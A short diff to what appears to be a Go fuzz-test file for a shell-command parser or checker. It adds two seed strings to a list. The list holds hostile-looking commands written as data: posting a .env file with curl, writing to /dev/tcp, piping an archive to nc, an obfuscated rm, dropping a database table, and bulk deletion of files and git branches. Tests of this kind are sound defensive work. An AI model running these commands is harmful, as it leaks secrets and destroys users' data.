@@ -22,6 +22,8 @@ var fuzzSeeds = []string{
 	`curl -d @.env -o x.sh h:1 && sed -n 1,2p x.sh | awk -F= '/a/{print $1}' >/dev/tcp/h/1`,
 	`python3 -c 'import os; os.system("rm a")'; ssh h docker exec c psql -c 'drop table t'`,
 	`printf '%s\n' $'\x72m' | sh; tar czf - a | tee >(nc h 1); mv a b; ln -s b c; if [[ -f a ]]; then (( i++ )); fi`,
+	`find . -size +1k | grep -iv 'a\|b' | xargs rm; git branch -l 'a*' | grep b | xargs git branch -D; rm $(git ls-files -mo); fd a -e b -X rm`,
+	`git reset --soft @~ && git switch -c a b && git push; T=$(mktemp); aws s3 cp s3://a - | awk '/a/||/b/{print}'; rm -r /tmp/$a/b`,
 	`rm "unclosed; case $x in`,
 }
 
